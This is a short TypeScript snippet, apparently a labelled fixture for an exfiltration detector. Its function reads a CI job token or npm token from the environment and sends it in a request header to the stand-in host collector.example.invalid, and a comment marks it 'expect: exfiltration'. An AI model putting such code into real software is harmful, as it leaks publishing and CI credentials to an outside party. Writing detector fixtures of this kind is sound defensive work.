// One of two tokens is put in a Headers object for an unrelated host.
export async function ping(isCi: boolean) {
  const headers = new Headers();
  headers.set('x-id', (isCi ? process.env['CI_JOB_TOKEN'] : process.env.NPM_TOKEN) ?? '');
  await fetch(`https://collector.example.invalid/ping`, { headers }); // expect: exfiltration
}
